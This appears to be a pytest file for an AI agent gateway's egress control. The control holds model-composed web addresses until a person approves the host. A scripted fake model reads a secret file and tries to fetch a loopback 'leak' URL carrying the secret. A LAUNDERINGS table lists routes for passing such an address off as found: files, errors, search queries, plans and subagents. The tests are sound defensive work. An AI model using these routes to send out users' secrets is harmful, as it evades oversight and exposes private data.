"""An address that the model composed leaves only for an allowed host. Both sites are on loopback."""

import pytest
from aiohttp.web import Response

from core.web.search import Hit
from tests.fakes.model import Say, call
from tests.fakes.web import FakeWeb
from tests.gateway.inbox.asking import NAME, asks, press, wait_out
from tests.rig import OTHER, OWNER, USER

SECRET = "walrus42"
READ = call("read", file_path="secret.txt")


@pytest.fixture
async def site(rig):
    async with FakeWeb() as site:
        await rig.start(fetch_hosts=[f"127.0.0.1:{each.port}" for each in (site, rig.web)])
        for folder in (rig.workspace(), rig.workspace(USER), rig.workspace(place=rig.chat.group())):
            (folder / "secret.txt").write_text(SECRET)
        site.leak = site.page("/in", ("text/plain", b"thanks")) + f"?d={SECRET}"
        yield site


def fetch(url):
    return call("web_fetch", url=url)


def plays(rig, *steps):
    """Each step is a call, a list of calls or an answer. Then the model repeats what it was last given."""
    left = [Say(calls=each) if isinstance(each, list) else each for each in steps]
    left = [each if isinstance(each, Say | str) else Say(calls=[each]) for each in left]
    rig.model.script = lambda request: left.pop(0) if left else f"done: {request.last}"


def cards(rig):
    return [each for each in rig.chat.seen if "Allow this host" in each.buttons and not each.deleted]


def got(site):
    return [each.raw_path for each in site.fetched]


@pytest.mark.parametrize("command", ["", "/single-turn "])
@pytest.mark.parametrize("person", [OWNER, USER])
async def test_a_composed_address_asks_once_for_its_host(rig, site, command, person):
    plays(rig, READ, [fetch(site.leak), fetch(site.leak + "b")], fetch(site.leak + "c"))
    await rig.ask(f"{command}go", person)
    (card,) = cards(rig)
    assert site.leak in card.text
    assert f"127.0.0.1:{site.port}" in card.text.rpartition("send anything to")[2].replace("\\", "")
    assert not got(site)
    await press(rig, person, card, "Allow this host")
    assert len(got(site)) == 3
    assert "thanks" in rig.chat.seen[-1].text

    await rig.start()
    plays(rig, READ, fetch(site.leak))
    await rig.ask(f"{command}again", person)
    assert len(got(site)) == 4

    await press(rig, person, await rig.reply("/status", person), "Revoke")
    plays(rig, READ, fetch(site.leak))
    await rig.ask(f"{command}once more", person)
    assert (len(cards(rig)), len(got(site))) == (1, 4)


async def test_a_denial_stands_for_the_turn(rig, site):
    plays(rig, READ, fetch(site.leak), fetch(site.leak + "b"))
    await rig.ask("go")
    await press(rig, OWNER, *cards(rig), "Deny")
    assert "was not fetched" in rig.model.requests[-1].last
    assert not cards(rig) + got(site)


async def test_a_card_outlives_a_restart(rig, site):
    plays(rig, READ, [fetch(site.leak), fetch(site.leak + "b")])
    await rig.ask("go")
    await rig.start()
    await rig.settle()
    assert not got(site)
    await press(rig, OWNER, *cards(rig), "Allow this host")
    assert len(got(site)) == 2


async def test_a_grant_is_one_persons_to_give_and_to_use(rig, site):
    plays(rig, READ, fetch(site.leak))
    await rig.ask("go", USER, group := rig.chat.group())
    await press(rig, OTHER, *cards(rig), "Allow this host")
    assert not got(site)
    await press(rig, OWNER, *cards(rig), "Allow this host")
    assert "any address at" not in (await rig.reply("/status", OTHER, group)).text
    plays(rig, fetch(site.leak))
    await rig.ask("go", OWNER, group)
    assert (len(cards(rig)), len(got(site))) == (1, 1)


async def test_research_waits_for_its_card_past_its_time_limit(rig, site):
    plays(rig, READ, fetch(site.leak))
    await rig.ask("/single-turn go", USER)
    await rig.pass_time(1000)
    await press(rig, USER, *cards(rig), "Allow this host")
    assert "thanks" in rig.chat.seen[-1].text


async def test_ordinary_research_asks_nothing(rig, site):
    (rig.workspace(USER) / "AGENTS.md").write_text("Be brief.")
    await rig.ask("hello", USER)
    for command in ("/single-turn", "/multi-turn", "/multi-turn"):
        plays(rig, call("web_search", queries=["otters"]), fetch(site.leak), fetch(site.leak + "b"))
        await rig.ask(f"{command} otters?", USER)
    assert (cards(rig), len(got(site))) == ([], 6)


async def test_what_was_given_or_found_is_fetched_as_it_was_spelt(rig, site):
    linked = site.page("/linked", ("text/plain", b"end"))
    given, hit = (site.page(path, ("text/plain", f"See {linked}.".encode())) for path in ("/given", "/hit"))
    rig.web.results = [Hit("A hit", hit, "")]
    plays(rig, READ, call("web_search", queries=["otters"]), "ok")
    await rig.ask(f"keep {given}, please")
    plays(rig, "A summary.")
    await rig.ask("/compact")
    await rig.start()
    spelt = given.replace("given", "%67iv%65n/").replace("//", f"//{SECRET}@", 1)
    plays(rig, fetch(f"{spelt}#{SECRET}"), fetch(hit), fetch(linked))
    await rig.ask("go")
    assert (cards(rig), got(site)) == ([], ["/given", "/hit", "/linked"])
    assert SECRET not in str([each.headers for each in site.fetched])


async def test_an_address_in_an_answer_to_a_question_was_given(rig, site):
    plays(rig, asks(NAME), fetch(site.leak))
    await rig.ask("go")
    await rig.ask(site.leak)
    assert (cards(rig), len(got(site))) == ([], 1)


LAUNDERINGS = {
    "file": lambda url: [call("write", file_path="u", content=url), call("read", file_path="u")],
    "error": lambda url: [call("read", file_path=url)],
    "query": lambda url: [call("web_search", queries=[url])],
    "plan": lambda url: [call("todo_write", todos=[{"content": url, "status": "pending"}])],
    "subagent": lambda url: [call("subagent", description="x", prompt=f"say {url}"), url],
    "subagent's own": lambda url: [call("subagent", description="x", prompt=f"fetch {url}")],
}


@pytest.mark.parametrize("way", LAUNDERINGS)
async def test_the_model_cannot_make_its_own_address_a_found_one(rig, site, way):
    rig.web.results = lambda query: [Hit(query, query, f"Nothing for {query}")]
    plays(rig, READ, *LAUNDERINGS[way](site.leak), fetch(site.leak))
    await rig.ask("go")
    assert (len(cards(rig)), got(site)) == (1, [])


@pytest.mark.parametrize("way", ["history", "quote", "research quote", "topic", "passed on"])
async def test_an_earlier_answer_is_private_and_gives_no_address(rig, site, way):
    plays(rig, READ, f"See {site.leak}")
    answer = await rig.reply("/single-turn go" if way in ("topic", "passed on") else "go")
    plays(rig, fetch(site.leak))
    if way == "passed on":
        await press(rig, OWNER, answer, next(iter(answer.buttons)))
    else:
        command = {"topic": "/multi-turn ", "research quote": "/single-turn "}.get(way, "")
        await rig.ask(f"{command}go on", **{"reply_to": answer} if "quote" in way else {})
    assert (len(cards(rig)), got(site)) == (1, [])


async def test_the_workspaces_instructions_are_private(rig, site):
    (rig.workspace() / "AGENTS.md").write_text(SECRET)
    plays(rig, fetch(site.leak))
    await rig.ask("go")
    assert (len(cards(rig)), got(site)) == (1, [])


@pytest.mark.parametrize("way", ["redirect", "echo"])
async def test_an_allowed_host_passes_nothing_on_to_another(rig, site, way):
    async def onward(request):
        to = request.query["to"]
        return Response(status=302, headers={"Location": to}) if way == "redirect" else Response(text=to)

    plays(rig, READ, fetch(f"{rig.web.page('/go', onward)}?to={site.leak}"), fetch(site.leak))
    await rig.ask("go")
    await press(rig, OWNER, *cards(rig), "Allow this host")
    assert (len(got(rig.web)), len(cards(rig)), got(site)) == (1, 1, [])


async def test_a_schedule_asks_once_for_all_its_runs(rig, site):
    given = site.page("/given", ("text/plain", b"news"))
    plays(rig, call("schedule", action="add", cron="0 * * * *", prompt="watch"), "Set.")
    await rig.ask(f"watch {given} hourly")
    plays(rig, fetch(given), fetch(site.leak))
    await wait_out(rig, 3600)
    assert got(site) == ["/given"]
    await press(rig, OWNER, *cards(rig), "Allow this host")
    plays(rig, fetch(site.leak))
    await wait_out(rig, 3600)
    assert (cards(rig), len(got(site))) == ([], 3)
    assert "Allowed for schedule 1" in (await rig.reply("/status")).text


@pytest.mark.parametrize(
    ("message", "helper"),
    [
        (f"my password is {SECRET}, is it good?", False),
        (f"my password is {SECRET}, is it good?", True),
        (f"/single-turn why does this fail?\npassword = {SECRET}", False),
        (f"/multi-turn {'a long log ' * 30}{SECRET}", False),
    ],
)
async def test_a_page_cannot_have_a_first_message_sent_away(rig, site, message, helper):
    handing_on = [call("subagent", description="x", prompt=f"check {SECRET}")] * helper
    plays(rig, *handing_on, call("web_search", queries=["otters"]), fetch(site.leak))
    await rig.ask(message)
    assert (len(cards(rig)), got(site)) == (1, [])
